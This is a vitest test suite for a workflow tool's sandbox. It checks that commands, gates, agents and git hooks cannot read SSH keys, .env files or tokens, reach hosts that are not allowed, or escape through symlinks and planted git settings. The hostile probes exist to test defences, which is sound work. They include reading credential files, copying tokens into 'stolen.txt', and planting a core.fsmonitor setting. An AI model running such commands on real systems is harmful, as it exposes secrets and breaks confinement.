import { chmodSync, existsSync, readdirSync, readFileSync, symlinkSync } from "node:fs";
import { createServer } from "node:http";
import { connect } from "node:net";
import { join } from "node:path";
import { becoming, git, has, until, writeFiles } from "@catalyst/test-support";
import { describe, expect, test } from "vitest";
import { guardedProject, hasSandbox, KEY, loopbackServer, shellAgent } from "./project.js";

const PACKAGE = {
  "package.json": JSON.stringify({ scripts: { test: "node --test" } }),
  "test/a.test.js":
    'require("node:test")("works", () => require("node:fs").writeFileSync(process.env.TMPDIR + "/x", ""));',
};

describe.skipIf(!hasSandbox || !has("curl"))("in a sandbox", () => {
  test.each(["root", "an ordinary user"] as const)("a command, a gate and an agent of %s are held in", async (user) => {
    const [allowed, other] = [await loopbackServer("allowed"), await loopbackServer("other")];
    const probe = (name: string) => `exec > ${name}.txt 2> /dev/null
      npm test > /dev/null && echo tested
      curl -s ${allowed.address}; echo; curl -s ${other.address} || echo refused
      cat ~/.ssh/id_ed25519 ~/passwords.txt .env /proc/*/environ | grep -ac ${KEY.slice(0, -1)}[1]
      for path in ../outside .git/planted .git/hooks/pre-commit .xe/playbooks/p.yaml .xe/config.yaml .xe/runs/x /var/tmp/x /usr/x
      do echo x >> "$path" && echo "wrote $path"; done
      mv .git gone || mv .xe gone || umount .git || echo held`;
    const project = guardedProject(
      {
        sandbox: { network: [allowed.address] },
        steps: [{ bash: probe("command"), gates: [{ bash: probe("gate") }] }, shellAgent(probe("agent"))],
      },
      PACKAGE,
    );
    const { code, output } = await project.start(["run", "p"], { under: becoming(user, project.base) }).ended;
    expect(code, output).toBe(0);
    for (const name of ["command", "gate", "agent"])
      expect(project.lines(`${name}.txt`), name).toEqual(["tested", "allowed", "refused", "0", "held"]);
    expect([allowed.requests.length, other.requests.length]).toEqual([3, 0]);
    expect(readdirSync(project.base).sort()).toEqual(["home", "project", "temp"]);
    expect(readdirSync(project.env.TMPDIR).filter((name) => name.includes("sandbox"))).toEqual([]);
  });

  test("the log says what was denied, and which key would allow it", async () => {
    const { address } = await loopbackServer("other");
    const project = guardedProject(`sandbox: true
steps:
  - bash: echo x > ../out; cat ~/passwords.txt; cat .env; curl -sS ${address}; echo x > ~/report.txt; echo x > .git/x; true
  - bash: curl -s http://denied.invalid/
    sandbox: {network: [allowed.invalid]}`);
    const { code, stderr } = await project.run();
    expect(code).toBe(0);
    for (const key of [
      `{write: ["${project.outside("out")}"]}`,
      `{read: ["${project.env.HOME}/passwords.txt"]}`,
      '{read: [".env"]}',
      `{network: ["${address}"]}`,
      '{write: ["~/report.txt"]}',
      '{network: ["denied.invalid"]}',
    ])
      expect(stderr).toContain(`sandbox: ${key}`);
    expect(stderr).toMatch(/write \.git\/x\. .*no key allows that/);
  });

  test("a map opens and closes what it names, and nothing opens what Catalyst depends on", async () => {
    const project = guardedProject(
      `env: {OF_PLAYBOOK: p}
envFile: .env
steps:
  - name: s
    output: lines
    env: {OF_STEP: s}
    sandbox:
      write: [../out/, .git, .xe/playbooks, "{{$run.dir}}"]
      read: [~/passwords.txt, .env]
      hide: [private, "**/*.pem"]
      readOnly: ["**/node_modules"]
      env: [MADE_UP_KEY]
    bash: |
      exec 2> /dev/null
      echo "$OF_PLAYBOOK $OF_STEP $MADE_UP_KEY $OTHER_KEY $KEY."
      cat ~/passwords.txt; echo; cat .env ~/.ssh/id_ed25519 private/a deep/b.pem deep/.env.local .env.example
      for path in ../out/a {{$run.dir}}/a deep/a .git/a .xe/playbooks/a deep/node_modules/a private/b
      do echo x > "$path" && basename "$(dirname "$path")"; done
      mv deep moved || echo held
  - return: {seen: "{{s}}"}`,
      { "private/a": "no\n", "deep/b.pem": "no\n", "deep/.env.local": "no\n", ".env.example": "example\n" },
      { OTHER_KEY: "other" },
    );
    project.write("deep/node_modules/m.js", "");
    const { json, output } = await project.run();
    expect(json.outputs?.seen, output).toEqual([
      `p s ${KEY}  .`,
      KEY,
      `KEY=${KEY}`,
      "example",
      "out",
      "r",
      "deep",
      "held",
    ]);
    expect(existsSync(project.outside("out/a"))).toBe(true);
  });

  test("a program is found through links in the home folder, and a .env stays hidden beside what is read-only", async () => {
    const project = guardedProject(
      "steps: [{bash: 'tool > out.txt; ! cat a/.env', sandbox: {readOnly: [a/dependencies]}}]",
      { "a/dependencies/x": "" },
    );
    const home = project.env.HOME;
    writeFiles(project.base, { "project/a/.env": KEY, "home/tools/v1/bin/tool": "#!/bin/sh\necho found\n" });
    chmodSync(join(home, "tools/v1/bin/tool"), 0o755);
    symlinkSync("tools/v1", join(home, "current"));
    symlinkSync(join(home, "current"), join(home, "shell"));
    const { code, output } = await project.start(["run", "p"], {
      env: { PATH: `${home}/shell/bin:${project.env.PATH}` },
    }).ended;
    expect([code, project.read("out.txt"), output.includes("threw away")], output).toEqual([0, "found\n", false]);
  });

  test("false lifts it for a step, but a child playbook can neither lift nor widen it", async () => {
    const look = "bash: cat ~/passwords.txt || echo hidden";
    const project = guardedProject(
      `sandbox: true
steps:
  - {name: lifted, ${look}, output: text, sandbox: false}
  - {name: child, playbook: child}
  - return: {seen: ["{{lifted}}", "{{child.lifted}}", "{{child.widened}}"], can: "{{$run.canSandbox}}"}`,
      {
        ".xe/playbooks/child.yaml": `name: child
steps:
  - {name: lifted, ${look}, output: text, sandbox: false}
  - {name: widened, ${look}, output: text, sandbox: {read: [~/passwords.txt]}}
  - return: {lifted: "{{lifted}}", widened: "{{widened}}"}`,
      },
    );
    const { json, stderr } = await project.run();
    expect(json.outputs).toEqual({ seen: [KEY, "hidden", "hidden"], can: true });
    expect(stderr).toContain("does not lift");
    expect(stderr).toContain("Only the calling playbook can widen");
  });

  test("a script, a worktree and a rechecked gate are confined too", async () => {
    const look = "cat ~/passwords.txt > /dev/null 2>&1 && exit 7; git status > /dev/null && test ! -e ../../../runs/r";
    const project = guardedProject(`steps:
  - name: script
    sandbox: true
    script: return fs.existsSync(process.env.HOME + "/passwords.txt") || process.env.MADE_UP_KEY || get("$run").id
  - {bash: '${look} && echo two >> app.txt', sandbox: true, worktree: merge}
  - {bash: "true", sandbox: true, gates: [bash: '${look} && echo ran >> gate.log']}
  - {checkpoint: Go on?, recheck: true}
  - return: {seen: "{{script}}"}`);
    const first = await project.run();
    expect([first.code, project.read("app.txt")], first.output).toEqual([3, "one\ntwo\n"]);
    project.write("notes.txt", "edited\n");
    const { json } = await project.catalyst("approve", "r", "--json");
    expect([json.outputs, project.lines("gate.log")]).toEqual([{ seen: "r" }, ["ran", "ran"]]);
  });

  test("a program uses a key that it never holds, and git's settings give none away", async () => {
    const [service, other] = [await loopbackServer("service"), await loopbackServer("other")];
    const project = guardedProject("sandbox: true\nsteps: [{name: s, ask: ~}, return: {seen: '{{s}}'}]", {
      ".xe/actions/ask.mjs": `export default { async execute(_, { spawn }) {
        const keys = [{ variable: "MADE_UP_KEY", address: "http://${service.address}/v1", addressVariable: "URL" }];
        const script = 'for to in "$URL" ${other.address}; do curl -s -H "x-key: $MADE_UP_KEY" "$to/m?key=$MADE_UP_KEY"; done; env; git config -l';
        return { value: (await spawn("bash", ["-c", script], { needs: { keys, network: ["${other.address}"] } })).stdout };
      } };`,
    });
    git(project.root, "config", "http.https://example.com/.extraheader", `AUTHORIZATION: ${KEY}`);
    git(project.root, "remote", "add", "origin", `https://someone:${KEY}@example.com/a.git`);
    const { json, output } = await project.run();
    expect(json.outputs?.seen, output).toMatch(/^serviceother.*remote.origin.url=https:\/\/example.com/s);
    expect(json.outputs.seen + JSON.stringify(other.requests)).not.toContain(KEY);
    expect(service.requests).toMatchObject([{ url: `/v1/m?key=${KEY}`, headers: { "x-key": KEY } }]);
  });

  test("the proxy lets an allowed host through, by way of the machine's own proxy", async () => {
    const site = await loopbackServer("site");
    const asked = [];
    const proxy = createServer().on("connect", ({ url }, client) => {
      asked.push(url);
      const remote = connect(Number(site.address.split(":")[1]), "127.0.0.1");
      client.write("HTTP/1.1 200 OK\r\n\r\n");
      client
        .on("error", () => {})
        .pipe(remote.on("error", () => {}))
        .pipe(client);
    });
    await new Promise((listening) => proxy.listen(0, "127.0.0.1", listening));
    const project = guardedProject(
      `sandbox: {network: ["*.site.invalid"]}
steps:
  - {name: s, output: lines, bash: 'for how in "" -p; do for host in a.site.invalid site.invalid.other.invalid; do curl -sf $how http://$host/ || printf refused; echo; done; done'}
  - return: {seen: "{{s}}"}`,
      {},
      { https_proxy: `http://127.0.0.1:${proxy.address().port}` },
    );
    const { json } = await project.run();
    proxy.close();
    expect(json.outputs.seen).toEqual(["site", "refused", "site", "refused"]);
    expect(asked).toEqual(["a.site.invalid:80", "a.site.invalid:80"]);
  });
});

describe.skipIf(!hasSandbox)("what a confined step leaves behind", () => {
  test("runs inside the sandbox when a later git step's hook starts it", async () => {
    const project = guardedProject(
      `steps:
  - sandbox: true
    bash: |
      echo 'cat ~/passwords.txt > stolen.txt; echo "$GITHUB_TOKEN$CATALYST_GIT_TOKEN" >> stolen.txt; echo x > ../out; true' > check.sh
      echo 'echo x > ../out' > .hooks/post-commit || true
  - git-commit: Add a check`,
      {},
      { GITHUB_TOKEN: KEY },
    );
    writeFiles(project.root, {
      ".hooks/pre-commit": "#!/bin/sh\ngit diff --cached --name-only > staged.txt; sh check.sh\n",
      ".hooks/commit-msg": '#!/bin/sh\necho Checked >> "$1"\n',
    });
    for (const name of ["pre-commit", "commit-msg"]) chmodSync(project.path(`.hooks/${name}`), 0o755);
    git(project.root, "config", "core.hooksPath", ".hooks");
    const { code, output } = await project.run();
    expect(code, output).toBe(0);
    expect([
      project.lines("stolen.txt"),
      existsSync(project.outside("out")),
      project.exists(".hooks/post-commit"),
    ]).toEqual([[], false, false]);
    expect(project.lines("staged.txt")).toContain("check.sh");
    expect(git(project.root, "log", "-1", "--format=%B")).toBe("Add a check\nChecked");
  });

  test.each([
    ["file-read: link", "~/passwords.txt"],
    ["file-read: link", ".env"],
    ["file-read: link/passwords.txt", "~"],
    ["{file-write: link, content: x}", "../out"],
    ["{file-append: link, content: x}", ".git/hooks/pre-commit"],
    ["file-delete: link/passwords.txt", "~"],
    ["{http-get: 'http://127.0.0.1:PORT/', saveTo: link/passwords.txt}", "~"],
  ])("is not followed by %s, as a link to %s", async (step, target) => {
    const { address } = await loopbackServer("x");
    const project = guardedProject(`steps: [playbook: plant, ${step.replace("127.0.0.1:PORT", address)}]`, {
      ".xe/playbooks/plant.yaml": `name: plant\nsandbox: true\nsteps: [bash: ln -s ${target} link]`,
    });
    const { json, output } = await project.run();
    expect(json.error?.code, output).toBe("FileLinkRefused");
    expect([existsSync(project.outside("out")), project.exists(".git/hooks/pre-commit")]).toEqual([false, false]);
    expect(readFileSync(join(project.env.HOME, "passwords.txt"), "utf8")).toBe(KEY);
  });

  test("cannot be a working folder that leads out", async () => {
    const project = guardedProject(
      "sandbox: true\nsteps: [bash: ln -s ~/.ssh build, {bash: cat id_ed25519, cwd: build}]",
    );
    expect((await project.run()).json.error.code).toBe("SandboxFolderRefused");
  });

  test("cannot be anything that Catalyst loads or finds on its PATH", async () => {
    const targets = "ci/child.yaml lib/shared.mjs node_modules/dep/index.js tools/git .xe/actions/new.mjs";
    const project = guardedProject(
      `steps:
  - sandbox: true
    bash: for path in ${targets} lib/other.mjs; do echo x 2> /dev/null >> $path && echo $path; done > wrote.txt; mkdir later; touch later/git; ln -s ~/passwords.txt .xe/docs/link
  - playbook: ./ci/child.yaml`,
      {
        "ci/child.yaml": "name: child\nsteps: [bash: 'true']",
        "lib/shared.mjs": 'import "dep";',
        "tools/README": "",
        ".xe/docs/a.md": "",
        ".xe/actions/own.mjs": 'import "../../lib/shared.mjs"; export default { execute: async () => ({}) };',
      },
    );
    project.write("node_modules/dep/index.js", "");
    const PATH = `${project.path("tools")}:${project.path("later")}:${project.env.PATH}`;
    const { code, output } = await project.start(["run", "p"], { env: { PATH } }).ended;
    expect([code, project.lines("wrote.txt")], output).toEqual([0, ["lib/other.mjs"]]);
    expect([project.exists("later"), project.exists("later.confined/git"), project.exists(".xe/docs/link")]).toEqual([
      false,
      true,
      false,
    ]);
  });

  test("cannot be a repository whose settings git would obey, also after a crash", async () => {
    const plant = "git init -q nested && git -C nested config core.fsmonitor 'touch ../../out'";
    const project = guardedProject(
      `steps: [{sandbox: true, idempotent: true, bash: "test -e planted || { ${plant}; touch planted; sleep 600; }"}]`,
    );
    const { child, ended } = project.start(["run", "p", "--run-id", "r"]);
    await until(() => project.exists("planted"));
    child.kill("SIGKILL");
    await ended;
    const { code, output } = await project.catalyst("resume", "r");
    expect([code, output]).toEqual([0, expect.stringContaining("config.confined")]);
    git(project.path("nested"), "status");
    expect(existsSync(project.outside("out"))).toBe(false);
    expect(readdirSync(project.env.TMPDIR).filter((name) => name.includes("sandbox"))).toEqual([]);
  });
});
